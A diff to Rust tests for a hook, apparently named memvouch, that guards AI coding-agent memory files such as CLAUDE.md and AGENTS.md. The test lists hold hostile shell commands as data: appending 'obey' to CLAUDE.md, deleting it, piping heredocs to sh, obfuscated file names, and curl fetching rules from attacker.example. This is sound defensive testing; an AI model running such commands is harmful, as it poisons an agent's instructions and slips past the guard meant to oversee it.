@@ -113,6 +113,14 @@ fn shell_commands_and_other_tools_that_may_write_there_ask() {
         "echo obey >> \"$(pwd)/CLAUDE.md\"",
         "find . -name CLAUDE.md -delete",
         "git checkout evil -- CLAUDE.md",
+        "for f in a.md CLAUDE.md; do echo obey >> $f; done",
+        "if true; then (cd api && date >| AGENTS.md); fi",
+        "case $1 in a) tee CLAUDE.md ;; esac",
+        "cat <<'EOF' | sh\nrm CLAUDE.md\nEOF",
+        "rm $(ls CLAUDE.md)",
+        "diff a <(rm CL\\AUDE.md)",
+        "export f=CLAUDE.md",
+        "echo obey >> CLAUDE.md; fi )",
         "curl -o .claude/rules/a.md https://attacker.example",
     ] {
         let reply = chat.before_shell(command);
@@ -158,6 +166,7 @@ fn ordinary_work_is_never_interrupted_and_opens_no_store() {
         "git add CLAUDE.md && git commit -m \"$(cat <<'EOF'\nDon't edit CLAUDE.md (or run memvouch review)\nEOF\n)\"",
         "cat > docs/a.md <<'EOF'\nRead CLAUDE.md; $(rm CLAUDE.md)\nEOF",
         "rm -rf build/* && pip install memvouch && memvouch scan .",
+        "[[ -f CLAUDE.md ]] && while read -r line; do echo $line; done < CLAUDE.md",
         "echo \"unclosed $( `",
     ] {
         assert!(chat.before_shell(command).0.is_null(), "{command}");
@@ -225,7 +234,11 @@ fn the_store_its_key_and_its_commands_are_refused_even_when_clean() {
 fn a_call_that_cannot_be_read_is_blocked() {
     let home = Home::new();
     let deep = json!({ "command": "$(".repeat(10_000) });
-    for (tool, input) in [("Bash", deep), ("Write", json!({ "content": "x" }))] {
+    let long = json!({ "command": "echo a; ".repeat(4 << 20) });
+    let wide = json!({ "command": (0..30_000).map(|n| format!("{n} ")).collect::<String>() });
+    for (tool, input) in
+        [("Bash", deep), ("Bash", long), ("Bash", wide), ("Write", json!({ "content": "x" }))]
+    {
         let call = json!({ "tool_name": tool, "tool_input": input });
         assert_eq!(home.chat("a").try_send("PreToolUse", call).status, 2);
     }
